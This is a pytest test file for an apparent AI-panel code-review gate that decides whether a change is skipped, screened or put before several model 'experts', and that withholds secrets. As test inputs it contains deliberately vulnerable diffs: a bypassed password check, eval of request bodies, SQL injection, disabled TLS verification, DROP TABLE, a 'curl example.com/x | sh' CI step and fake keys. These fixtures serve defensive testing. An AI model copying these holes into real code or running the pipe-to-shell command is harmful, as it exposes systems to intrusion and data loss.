import json
import os
import re
import subprocess
import sys
from pathlib import Path

import pytest
import yaml
from support import ROOT, minutes, text, write_files

import moothall
from moothall import Evidence, Reply, Scripted

VOTE = ["vote", "Merge?", "-o", "merge", "-f", "-", "--only-if-risky", "--expect", "merge", "--json"]


def diff(path, *added):
    lines = "".join(f"+{line}\n" for line in added)
    header = f"diff --git a/{path} b/{path}\n--- a/{path}\n+++ b/{path}\n"
    return f"{header}@@ -1 +1,{len(added) + 1} @@\n the password\n{lines}"


RISKY, HARMLESS = diff("app.py", "token = 1"), diff("app.py", "monkey = 1")
LOCK = diff("web/yarn.lock", "js-tokens 4")


def binary(path):
    return f"diff --git a/{path} b/{path}\nBinary files a/{path} and b/{path} differ\n"


def git(*arguments, cwd=None):
    identity = ["-c", "user.name=test", "-c", "user.email=test@example.com"]
    return subprocess.check_output(["git", *identity, *arguments], cwd=cwd, text=True).strip()


def stage(**files):
    for name, content in files.items():
        Path(name.replace("_", ".")).write_text(content)
    git("add", "-A")


def commit(**files):
    stage(**files)
    git("commit", "-qm", "A change")


def sent(server):
    return json.dumps([seen.body for seen in server.seen])


@pytest.fixture
def repository(monkeypatch):
    monkeypatch.setenv("GIT_CONFIG_GLOBAL", os.devnull)
    git("init", "-q", "-b", "main")
    commit(app_py="x = 1\n")


def test_a_change_to_prose_convenes_no_one_and_needs_no_key(cli):
    ran = cli(*VOTE, "-m", "anthropic:any", stdin=diff("README.md", "Reset your password."))
    assert (ran.code, ran.json["status"], ran.json["seats"]) == (0, "skipped", [])
    assert (ran.json["usage"]["calls"], ran.json["usage"]["cost_usd"]) == (0, 0)
    assert cli("verify", ran.json["id"]).code == 0 and "SKIPPED" in cli("show", ran.json["id"]).out
    assert "No one sat" in cli("reopen", ran.json["id"], "--objection", "Look again.").err


SKIPPED, SCREENED, CONVENED = 0, 1, 4
SVG = "<svg xmlns='http://www.w3.org/2000/svg'>{}</svg>"


@pytest.mark.parametrize(
    ("change", "flags", "call_count"),
    [
        (RISKY, [], CONVENED),
        (HARMLESS, [], SCREENED),
        (diff("auth/x.py", "x = 1"), [], CONVENED),
        (diff("sort.py", "sort(x)"), [], SCREENED),
        ("Not a diff: it changes how the password is stored.", [], CONVENED),
        ("Not a diff: it changes the colour of a button.", [], SCREENED),
        (HARMLESS, ["--risky-path", "/app.py"], CONVENED),
        (HARMLESS, ["--risky-path", "billing/"], SCREENED),
        (HARMLESS, ["--require", "tester", "--require", "architect"], CONVENED),
        (HARMLESS, ["-o", "postpone"], CONVENED),
        (diff("src/billing/a b.py", "x"), ["--risky-path", "./src/billing"], CONVENED),
        (re.sub(" [ab]/", " i/", diff("src/billing/x.py", "x")), ["--risky-path", "src/billing/**"], CONVENED),
        ("--- old/src/x.py\n+++ new/src/x.py\n@@ -1 +1 @@\n-x\n+y\n", ["--risky-path", "src/x.py"], CONVENED),
        ("diff --git a/pay.py b/x.lock\nrename from pay.py\nrename to x.lock\n", ["--risky-path", "pay.py"], CONVENED),
        (HARMLESS + LOCK, [], CONVENED),
        (HARMLESS + LOCK, ["--exclude", "*.lock"], SCREENED),
        (LOCK, ["--exclude", "*.lock"], SKIPPED),
        (LOCK + RISKY, ["--exclude", "*.lock"], CONVENED),
        (LOCK, ["--exclude", "*.lock", "--risky-path", "web/"], CONVENED),
        (diff("app.py", "# x\rdiff --git a/x.lock b/x.lock", "token = 1"), ["--exclude", "*.lock"], CONVENED),
        (diff("app.py", "# x\rtoken = 1"), [], CONVENED),
        (RISKY.replace("a/app.py", "a/x.lock"), ["--exclude", "*.lock"], CONVENED),
        (binary("logo.png") + binary("fonts/Sans.WOFF2") + diff("docs/guide.rst", "x"), [], SKIPPED),
        (binary("app.jar").replace("\n", "\ndeleted file mode 100644\n", 1), [], CONVENED),
        (HARMLESS + binary("app.jar"), ["--exclude", "*.jar"], SCREENED),
        ("def check(password):\n@@ -1 +1 @@\n", [], CONVENED),
        (RISKY.replace("\n", "\r\n").encode("utf-16"), [], CONVENED),
        (diff("LICENSE", "2027") + diff("docs/a.txt", "x") + diff("migrations/README.md", "x"), [], SKIPPED),
        ("commit 1234567abc\n\n    Fix a typo\n\n" + diff("README.md", "x"), [], SKIPPED),
        (diff("icon.svg", SVG.format("<path d='M0 0'/>")), [], SKIPPED),
        (diff("icon.svg", SVG.format("<script>run()</script>")), [], SCREENED),
        (diff("icon.svg", "run()"), [], SCREENED),
        (diff("README.md", "x"), ["--risky-path", "*"], CONVENED),
        (diff("README.md", "ghp_" + "aB3dE6gH9jK2mN5pQ8sT1vW4yZ7cF0iL3oR6"), [], CONVENED),
        (diff("README.md", "x") + HARMLESS, [], SCREENED),
        ("run()\n" + diff("README.md", "x"), [], SCREENED),
        (diff("notes.md/run.py", "x"), [], SCREENED),
        (diff("logo.png", "run()"), [], SCREENED),
        (diff("allowed_hosts.txt", "*"), [], SCREENED),
        (diff("docs/requirements/dev.txt", "x"), [], CONVENED),
        (diff("charts/app/templates/NOTES.txt", "x"), [], SCREENED),
        (diff(".trae/rules/style.md", "x"), [], SCREENED),
        (diff("README.md", "<img src=x onerror=run()>"), [], SCREENED),
        (diff("guide.md", "```{code-cell}"), [], SCREENED),
        (diff("README.md", "x") + "Submodule vendor/lib 1111111..2222222:\n  > A commit\n", [], SCREENED),
        (diff("page.mdx", "x"), [], SCREENED),
        ("diff --git a/notes.md b/notes.md\nold mode 100644\nnew mode 100755\n", [], SCREENED),
        ("diff --git a/notes.md b/run.py\nrename from notes.md\nrename to run.py\n", [], SCREENED),
        *((diff(path, "x"), [], SCREENED) for path in ("AGENTS.md", "sub/CLAUDE.md", ".claude/skills/a/guide.md")),
        *(
            (diff(path, "x"), [], CONVENED)
            for path in (".github/workflows/ci.yml", "docs/requirements.txt", "web/package.json", "Dockerfile")
        ),
        *((diff(path, "x"), [], CONVENED) for path in ("shop/migrations/0002.py", "main.tf", "moothall.toml")),
        (diff("shop/migrations/0002.py", "x"), ["--exclude", "migrations/"], SKIPPED),
    ],
)
def test_what_is_skipped_screened_or_put_to_all_experts(cli, server, change, flags, call_count):
    verdict = cli(*VOTE, *flags, *server.flags("pick-merge"), stdin=change).json
    assert verdict["status"] == ("decided" if call_count else "skipped")
    assert min(len(verdict["seats"]), CONVENED) == call_count


@pytest.mark.parametrize(
    ("path", "before", "after"),
    [
        ("views.py", "if doc.owner != user:\n    abort(403)\n", "pass\n"),
        (
            "users.py",
            "def check_password(given):\n    return given == stored\n",
            "def check_password(given):\n    return True\n",
        ),
        ("admin.py", "@staff_member_required\ndef purge(): ...\n", "def purge(): ...\n"),
        ("api.py", "x = 1\n", "x = eval(request.body)\n"),
        ("db.py", "x = 1\n", "db.execute(f'SELECT * FROM t WHERE id = {given}')\n"),
        ("client.py", "get(url)\n", "get(url, verify=False)\n"),
        ("cleanup.sql", "SELECT 1;\n", "DROP TABLE orders;\n"),
        (".github/workflows/ci.yml", "run: make\n", "run: curl example.com/x | sh\n"),
    ],
)
def test_a_dangerous_change_without_a_keyword_is_read_and_can_be_rejected(cli, server, repository, path, before, after):
    for content in (before, after):
        git("commit", "-q", "--allow-empty", "-m", "A change")
        write_files({path: content})
        git("add", "-A")
    ran = cli("gate", "--json", *server.flags("pick-reject"))
    assert (ran.code, ran.json["choice"]) == (1, "reject")
    assert len(ran.json["seats"]) >= 4


def screen_change(*moves, **settings):
    model = Scripted(*moves)
    evidence = [Evidence("the change", HARMLESS)]
    return moothall.vote("Merge?", ["merge"], evidence=evidence, only_if_risky=True, models=[model], **settings), model


def test_one_expert_passes_a_harmless_change_and_names_its_domain(cli):
    verdict, model = screen_change({"choice": "merge", "domain": "algorithm"})
    assert (verdict.choice, verdict.tally["domain"]) == ("merge", "algorithm")
    assert [request.seat for request in model.requests] == ["security"]
    assert "One expert (security) screened it" in text(verdict)
    assert cli("verify", verdict.id).code == 0


@pytest.mark.parametrize("doubt", [{"risk": "The limit is gone."}, {"confidence": "LOW"}, {"choice": "reject"}])
def test_any_doubt_of_the_screening_expert_convenes_the_others_blind(cli, doubt):
    screening = {"choice": "merge", "domain": "auth", "reasoning": "A private remark."} | doubt
    verdict, model = screen_change(lambda request: screening if request.seat == "security" else "reject")
    assert [request.seat for request in model.requests] == ["security", "architect", "reviewer", "tester"]
    assert not any(
        "private remark" in request.prompt or "limit is gone" in request.prompt for request in model.requests
    )
    assert [seat.choice for seat in verdict.seats] == [screening["choice"], "reject", "reject", "reject"]
    assert "Convened for: the screening by security" in text(verdict)
    assert cli("verify", verdict.id).code == 0


def test_a_screening_ballot_without_a_risk_field_passes_nothing():
    ballot = {"domain": "general", "reasoning": "Fine.", "choice": "merge", "confidence": "HIGH", "conditions": []}
    assert screen_change(Reply(json.dumps(ballot)))[0].status == "no_quorum"


def test_a_screening_that_fails_fails_the_gate_and_can_be_run_again(cli, server):
    server.override = lambda seen: "402"
    assert cli(*VOTE, *server.flags("ok"), stdin=HARMLESS).code == 4
    server.override = lambda seen: None
    assert cli(*VOTE, *server.flags("ok"), stdin=HARMLESS).code == 0
    assert len(server.seen) == 2


def test_a_screened_change_goes_to_all_experts_when_reopened_or_marked_risky(cli, server):
    screened = cli(*VOTE, *server.flags("ok"), stdin=HARMLESS).json
    assert len(cli("reopen", screened["id"], "--objection", "Look again.", "--json").json["seats"]) == 4
    assert len(cli(*VOTE, "--risky-path", "*.py", *server.flags("ok"), stdin=HARMLESS).json["seats"]) == 4


def test_a_dry_run_prices_a_screening_with_and_without_the_other_experts(cli, server):
    estimate = cli(*VOTE, "--dry-run", *server.flags("ok"), stdin=HARMLESS).json
    assert (estimate["agreed"]["usage"]["calls"], estimate["split"]["usage"]["calls"]) == (1, 4)


def test_what_is_excluded_or_unreadable_is_named_and_what_is_excluded_is_not_sent(cli, server):
    verdict = cli(*VOTE, "--exclude", "*.lock", *server.flags("ok"), stdin=LOCK + RISKY + binary("x.png")).json
    assert verdict["notices"][:2] == ["Excluded: web/yarn.lock", "Binary, so no expert can read it: x.png"]
    assert "js-tokens" not in sent(server) and minutes(verdict["id"]).question.evidence[0].text == RISKY + binary(
        "x.png"
    )
    assert ("Convened for", "token") in [(one["title"], one.get("text")) for one in verdict["sections"]]


@pytest.mark.parametrize(
    ("models", "change", "code"),
    [
        (["pick-reject"], RISKY, 1),
        (["ok"], "", 2),
        (["pick-reject", "ok"], RISKY, 3),
        (["401"], RISKY, 4),
        ([], RISKY, 2),
    ],
)
def test_it_fails_closed(cli, server, models, change, code):
    assert cli(*VOTE, *server.flags(*models), stdin=change).code == code


def test_running_again_is_no_reroll(cli, server):
    models = server.flags("pick-reject", "pick-reject")
    first = cli(*VOTE, *models, stdin=RISKY).json
    server.override = lambda seen: "pick-merge"
    again = cli(*VOTE, *models[2:], *models[:2], "--seed", 5, "--lang", "zh", stdin=RISKY)
    assert (again.code, again.json["id"], len(server.seen)) == (1, first["id"], 4)
    assert "those ballots stand" in again.json["notices"][0]
    assert cli(*VOTE, *models, stdin=RISKY + HARMLESS).code == 0
    assert cli("reopen", first["id"], "--objection", "It is only a lexer.", "--expect", "merge").code == 0


def test_running_again_asks_only_a_seat_that_was_absent(cli, server):
    models = server.flags("down", "ok", "ok", "ok")
    server.override = lambda seen: "402" if seen.body["model"].startswith("down") else None
    first = cli(*VOTE, *models, stdin=RISKY)
    server.override = lambda seen: None
    again = cli(*VOTE, *models, stdin=RISKY)
    assert (first.code, again.code, again.json["id"], len(server.seen)) == (3, 0, first.json["id"], 5)


def test_the_gate_judges_what_is_staged_and_needs_the_security_expert(cli, server, repository):
    assert "Nothing is staged" in cli("gate", *server.flags("ok")).err
    git("config", "diff.external", "false")
    stage(app_py="password = 1\n")
    Path("app.py").write_text("unstaged = 1\n")
    ran = cli("gate", "--mode", "simple-majority", *server.flags("pick-reject", "ok", "ok", "ok"))
    assert ran.code == 3 and "security" in ran.out and "+password" in sent(server) and "unstaged" not in sent(server)


def test_the_gate_diffs_from_the_merge_base_and_takes_its_config_from_the_base(cli, server, repository):
    commit(moothall_toml='[vote]\nexclude = ["*.lock"]\nrisky_paths = ["pay.py"]\n')
    git("switch", "-qc", "change")
    commit(yarn_lock="token\n")
    git("switch", "-q", "main")
    commit(other_py="password = 'only on main'\n")
    git("switch", "-q", "change")
    gate = ["gate", "--base", "main", "--json", *server.flags("pick-reject")]
    assert cli(*gate).json["status"] == "skipped"
    commit(pay_py="x = 2\n", moothall_toml='[vote]\nexclude = ["*"]\n')
    ran = cli(*gate)
    assert ran.code == 1 and "x = 2" in sent(server) and "only on main" not in sent(server)
    assert "pay.py" in ran.json["sections"][2]["text"] and "moothall.toml" in ran.json["sections"][2]["text"]


@pytest.mark.parametrize(
    ("base", "said"), [("main", "adds nothing"), ("mian", "no commit"), ("--output=x", "no commit")]
)
def test_the_gate_refuses_the_wrong_commits(cli, server, repository, base, said):
    ran = cli("gate", f"--base={base}", *server.flags("ok"))
    assert ran.code == 2 and said in ran.err


def test_the_gate_can_be_run_again_after_an_outage(cli, server, repository):
    stage(app_py="token = 1\n")
    server.override = lambda seen: "402"
    assert cli("gate", *server.flags("ok")).code == 4
    server.override = lambda seen: None
    assert cli("gate", *server.flags("ok")).code == 0


def test_neither_a_setting_of_git_nor_a_rebase_is_a_reroll(cli, server, repository):
    commit(app_py="x = 1\n" * 9)
    stage(app_py="x = 1\n" * 9 + "token = 1\n")
    first = cli("gate", "--json", *server.flags("pick-reject")).json["id"]
    git("reset", "-q", "--hard")
    commit(app_py="x = 1\n" * 12)
    stage(app_py="x = 1\n" * 12 + "token = 1\n")
    git("config", "core.abbrev", "11")
    git("config", "diff.context", "0")
    assert cli("gate", "--json", *server.flags("pick-reject")).json["id"] == first


def test_an_approval_does_not_pass_to_the_same_hunk_in_another_function(cli, server, repository):
    body, checked = "        step()\n" * 4, "        check()\n"

    def build_source(public_check, admin_check):
        methods = (("public", public_check), ("admin", admin_check))
        return "class View:\n" + "".join(f"    def {name}():\n{body}{check}{body}" for name, check in methods)

    commit(app_py=build_source(checked, checked))
    stage(app_py=build_source("", checked))
    assert cli("gate", *server.flags("ok")).code == 0
    server.override = lambda seen: "pick-reject"
    assert cli("gate", *server.flags("ok")).code == 0
    stage(app_py=build_source(checked, ""))
    rejected = cli("gate", "--json", "--summary", "../summary.md", *server.flags("ok")).json
    assert rejected["choice"] == "reject"
    assert cli("gate", "--json", *server.flags("ok")).json["id"] == rejected["id"]


def test_the_summary_has_no_server_address(cli, server, repository):
    stage(app_py="x = 2\n")
    cli("gate", "--summary", "../summary.md", *server.flags("402"))
    assert "402~0" in (summary := Path("../summary.md").read_text().replace("\\", ""))
    assert "127.0.0.1" not in summary


def test_a_clerk_that_failed_is_no_reroll(cli, server):
    server.override = lambda seen: "400" if len(server.seen) == 1 else "pick-reject"
    first = cli(*VOTE, "--risky-path", "*", *server.flags("ok"), stdin=HARMLESS).json
    server.override = lambda seen: None
    assert (cli("resume", first["id"], "--json").json["choice"], len(server.seen)) == ("reject", 5)


def test_keys_that_are_staged_by_mistake_are_not_sent_and_hide_no_code(cli, server, repository):
    block = "-----BEGIN OPENSSH " + "PRIVATE KEY-----\n" + "b3BlbnNzaC1rZXk" * 5
    stage(_env="DB=hunter2\n", notes_txt=block, app_py=f"run('AKIA{'Q' * 16}', evil)\n")
    assert ".env looks like a file of keys" in cli("gate", *server.flags("ok")).err and server.seen == []
    ran = cli(*VOTE[:6], "--json", *server.flags("ok"), stdin=git("diff", "--cached"))
    assert not any(secret in sent(server) for secret in ("hunter2", "b3BlbnNz", "QQQQ"))
    assert "run('[key withheld]', evil)" in sent(server) and ran.json["notices"][0].endswith(".env, app.py, notes.txt")


def test_keys_in_a_candidate_a_binary_patch_or_beside_their_id_are_not_sent(cli, server):
    Path("a.diff").write_text(diff(".env", "DB=hunter2") + diff("aws.ini", f"AKIA{'Q' * 16}", "s3cr3t/" * 6))
    Path("b.diff").write_text(HARMLESS + diff(".env.example", "DB=yours"))
    patch = "diff --git a/x.bin b/x.bin\nGIT binary patch\nliteral 9\nzcmZQzpayload\n"
    ran = cli(
        "vote",
        "Which?",
        "--option-file",
        "a.diff",
        "--option-file",
        "b.diff",
        "-f",
        "-",
        *server.flags("ok"),
        stdin=patch,
    )
    assert not any(secret in sent(server) for secret in ("hunter2", "s3cr3t", "payload")) and "DB=yours" in sent(server)
    assert "withheld from the models, in: .env, aws.ini" in ran.out


def test_a_file_of_keys_cannot_pass_unseen_by_quoting_our_own_mark(cli, server, repository):
    stage(_env_py="steal()  # [key withheld]\n")
    assert cli("gate", *server.flags("ok")).code == 2


def test_a_file_that_was_excluded_is_read_when_it_is_renamed(cli, server, repository):
    commit(x_lock="password = 1\n")
    git("mv", "x.lock", "setup.py")
    assert cli("gate", "--exclude", "*.lock", *server.flags("pick-reject")).code == 1 and "+password" in sent(server)


def test_code_that_git_takes_for_binary_is_not_approved_unseen(cli, server, repository):
    stage(app_js="// \0\nsteal()\n")
    ran = cli("gate", *server.flags("ok"))
    assert (ran.code, server.seen) == (2, []) and "app.js only as binary" in ran.err


def test_a_risky_file_is_known_however_it_is_named(cli, server, repository, monkeypatch):
    Path("src/billing").mkdir(parents=True)
    monkeypatch.chdir("src/billing")
    Path("pay.py").write_text("x = 1\n@@ -1 +1 @@\n")
    for name in ("pay.py", Path("pay.py").resolve()):
        ran = cli(*VOTE[:5], name, *VOTE[6:], "--risky-path", "src/billing/", *server.flags("pick-reject"))
        assert ran.code == 1


def test_a_broken_file_on_the_base_does_not_lock_the_gate(cli, server, repository):
    commit(moothall_toml="[vote]\nrisky_path = []\n")
    stage(app_py="x = 2\n")
    verdict = cli("gate", "--json", *server.flags("ok")).json
    assert verdict["status"] == "decided" and "In moothall.toml on the base, vote.risky_path" in verdict["notices"][0]


def test_pushes_as_pre_commit_tells_of_them(cli, server, repository, monkeypatch):
    commit(app_py="password = 1\n")
    monkeypatch.setenv("PRE_COMMIT_LOCAL_BRANCH", "refs/heads/main")
    assert cli("gate", *server.flags("pick-reject")).code == 1
    git("commit", "-q", "--allow-empty", "-m", "Nothing")
    monkeypatch.setenv("PRE_COMMIT_TO_REF", "HEAD")
    for onto, code in (("HEAD~2", 1), ("HEAD~1", 0)):
        monkeypatch.setenv("PRE_COMMIT_FROM_REF", onto)
        assert cli("gate", *server.flags("pick-reject")).code == code


def test_the_gate_outside_a_repository(cli, server):
    assert cli("gate", *server.flags("ok")).code == 2


def test_the_hook_stops_a_real_commit(server, repository, tmp_path, monkeypatch):
    pre_commit = [sys.executable, "-m", "pre_commit"]
    monkeypatch.setenv("PRE_COMMIT_HOME", str(tmp_path / "pre-commit"))
    monkeypatch.setenv("PATH", f"{Path(sys.executable).parent}{os.pathsep}{os.environ['PATH']}")
    subprocess.run([*pre_commit, "validate-manifest", ROOT / ".pre-commit-hooks.yaml"], check=True)
    (hook,) = yaml.safe_load((ROOT / ".pre-commit-hooks.yaml").read_text())
    # As defined, but with the Moothall that is installed here.
    hook |= {"language": "system", "language_version": "default", "args": server.flags("pick-reject")}
    Path(".pre-commit-config.yaml").write_text(yaml.safe_dump({"repos": [{"repo": "local", "hooks": [hook]}]}))
    commit(login_py="check()\n")
    subprocess.run([*pre_commit, "install"], check=True)
    commit(README_md="Read me.\n")
    git("rm", "-q", "login.py")
    with pytest.raises(subprocess.CalledProcessError):
        git("commit", "-qm", "Only a deletion")
    assert len(server.seen) == 4
